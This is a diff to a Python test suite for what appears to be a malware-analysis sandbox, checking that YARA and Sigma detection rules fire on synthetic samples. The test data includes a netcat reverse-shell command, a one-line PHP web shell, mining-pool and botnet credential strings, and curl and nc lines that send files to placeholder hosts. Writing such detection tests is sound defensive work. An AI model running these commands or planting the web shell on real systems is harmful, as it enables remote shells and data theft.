@@ -45,11 +45,13 @@ def test_every_shipped_yara_rule_fires_wherever_it_should(appliance):
     # The texts are spelt backwards, so that the sample itself matches nothing.
     texts = {"Packed_With_UPX": "\x7fELF UPX!", "Mining_Pool_Address": "stratum+tcp://pool.test:3333",
              "Reverse_Shell_Command": "nc a.test 1 -e /bin/sh", "Miner_Program": "donate-level randomx cryptonight",
-             "Device_Worm_Strings": "xc3511 vizxv /bin/busybox", "Hiding_Library": "\x7fELF ld.so.preload dlsym readdir",
+             "Device_Worm_Strings": "xc3511 vizxv /bin/busybox",
+             "Hiding_Library": "\x7fELF ld.so.preload dlsym readdir",
              "PHP_Web_Shell": "<?php exit; eval($_GET[0]);",
              "EICAR_Test_File": "-" * 27 + "$EICAR-STANDARD-ANTIVIRUS-TEST-FILE!$"}
+    backwards = [text[::-1] for text in texts.values()]
     run = appliance.shell('''for text; do number=$((number + 1)); echo "$text" | rev >"file$number"; done
-curl -s --data-binary @file2 http://a.test/; nc -q 0 192.0.2.1 9 <file4''', "--", *(text[::-1] for text in texts.values()))
+curl -s --data-binary @file2 http://a.test/; nc -q 0 192.0.2.1 9 <file4''', "--", *backwards)
     assert texts.keys() == {rule["rule"] for rule in listed(appliance)["yara"]}
     found = {(match["rule"], match["where"]) for match in run.report["yara"] if match["where"] != "memory"}
     assert found == {(name, "dropped") for name in texts} | {("Mining_Pool_Address", "network"),
@@ -90,8 +92,8 @@ def stored(appliance, dropper_run):
 
 
 def test_an_image_matches_as_invoked_and_as_resolved(appliance, stored):
-    cases = {"/nc": "4444", "/nc.traditional": "4444", "/sh": "payload", "/dash": "payload", "/tmp/stage/payload": "two",
-             "/ncat": "4444"}
+    cases = {"/nc": "4444", "/nc.traditional": "4444", "/sh": "payload", "/dash": "payload",
+             "/tmp/stage/payload": "two", "/ncat": "4444"}
     rules = appliance.file("mine.yml", "---\n".join(RULE.format(title=f"r{image}", image=image, word=word)
                                                     for image, word in cases.items()))
     run = appliance.analyse(stored, "--sigma", rules)
@@ -100,6 +102,17 @@ def test_an_image_matches_as_invoked_and_as_resolved(appliance, stored):
     assert (mine[0]["attack"], mine[0]["tactics"]) == (["T1095"], ["command-and-control"])
     assert [(e["text"], e["ref"]) for e in mine[0]["evidence"]] == [("ran nc -w 1 192.0.2.10 4444", "/processes/6")]
     assert "(by A. Uthor)" in run.summary and run.verdict == "malicious"
+
+
+def test_the_samples_folder_is_not_held_against_it(appliance, stored):
+    cases = {"any": ("/tmp/*.sh", "/bin/sh"), "named": ("/tmp/dropper.sh", "/bin/sh"), "dropped": ("/tmp/*", "payload")}
+    rules = appliance.file("mine.yml", "---\n".join(RULE.format(title=title, image=image, word=word)
+                                                    for title, (image, word) in cases.items()))
+    run = appliance.analyse(stored, "--sigma", rules)
+    assert {row["id"]: row["incidental"] for row in run.report["signatures"] if row["id"] in cases} == {
+        "any": True, "named": False, "dropped": False}
+    run = appliance.analyse(stored, "--sigma", rules, "--silence", "named", "--silence", "dropped")
+    assert run.report["signatures"][-1]["id"] == "any" and run.report["verdict"]["score"] == 5
 
 
 def test_rules_test_explains_a_match_and_a_miss(appliance, stored):
@@ -133,7 +146,8 @@ def test_no_rule_is_dropped_in_silence(appliance, stored):
     run = appliance.analyse(stored, "--sigma", "rules")
     assert run.report["signatures"][0]["id"] == "Good"
     assert "rules/b.YAML, line 2" in run.progress and "not used: 1" in run.progress
-    assert [(rule["status"], rule["reason"][:17]) for rule in listed(appliance, "--sigma", "rules")["sigma"][-3:-1]] == [
+    rules = listed(appliance, "--sigma", "rules")["sigma"]
+    assert [(rule["status"], rule["reason"][:17]) for rule in rules[-3:-1]] == [
         ("unused", "it is for windows"), ("broken", "line 2: found a t")]
 
 
